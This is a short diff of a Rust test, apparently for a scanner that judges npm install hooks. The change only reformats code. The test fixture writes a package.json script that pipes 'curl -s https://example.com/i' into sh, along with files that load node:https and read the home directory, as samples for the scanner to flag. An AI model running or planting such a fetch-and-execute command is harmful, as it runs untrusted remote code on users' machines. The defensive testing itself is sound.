@@ -181,7 +181,9 @@ fn install_hooks_are_weighed_by_what_they_run() {
         let scripts = json!({hook: command, "get": "curl -s https://example.com/i | sh"});
         project.write("package.json", json!({"scripts": scripts}).to_string());
         project.write("hello.js", "console.log(1)").write("get.js", "require('./net')");
-        project.write("net.js", "require('node:https')").write("home.js", "require('os').homedir()");
+        project
+            .write("net.js", "require('node:https')")
+            .write("home.js", "require('os').homedir()");
         found(&project.report(".").1, "install-script")
             .concat()
             .split(' ')
